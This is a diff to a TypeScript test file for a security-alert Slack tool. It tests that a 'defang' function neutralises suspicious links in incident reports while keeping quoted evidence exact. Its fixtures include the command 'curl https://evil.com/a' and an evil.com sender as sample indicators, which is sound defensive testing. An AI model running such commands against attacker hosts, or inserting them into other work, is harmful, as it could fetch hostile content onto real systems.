@@ -1,6 +1,6 @@
 import { describe, expect, it } from "vitest";
 import { toAlert } from "../../../src/alerts/alert.js";
-import { defang, unlinked } from "../../../src/slack/blocks/defang.js";
+import { defang, defangReport, unlinked } from "../../../src/slack/blocks/defang.js";
 import { inLightOf, inline, textOf } from "../../../src/slack/blocks/spans.js";
 import { aCitation, aFinding, threeRoundCase } from "../../support/case-files.js";
 
@@ -74,11 +74,12 @@ describe("in the light of a case", () => {
     aCitation({ quote: '"cmd":"curl https://evil.com/a"', subjects: ["sam@corp.io", "db.lab.net"] }),
   ];
   const known = threeRoundCase();
-  const redo = inLightOf({
+  const file = {
     ...known,
     alert: toAlert("Odd mail behind the F5\nUser: maya@example.com\nSender: eve@evil.com"),
     findings: [...known.findings, aFinding({ id: "F8", citations })],
-  });
+  };
+  const redo = inLightOf(file);
   const read = (text: string) => textOf(redo(inline(text, 200), true));
 
   it.each([
@@ -105,6 +106,12 @@ describe("in the light of a case", () => {
     ["This answers R1.", "This answers Maya Okafor's reply."],
   ])("%s becomes %s", (text, safe) => {
     expect(read(text)).toBe(safe);
+  });
+
+  it("the report's file keeps our names and its quotes", () => {
+    expect(defangReport("`maya@example.com` ran `curl https://evil.com/a`, then `evil.com/b`.", file)).toBe(
+      "`maya@example.com` ran `curl https://evil.com/a`, then `evil[.]com/b`.",
+    );
   });
 
   it("a real quote is exact and set as code, where code can be", () => {
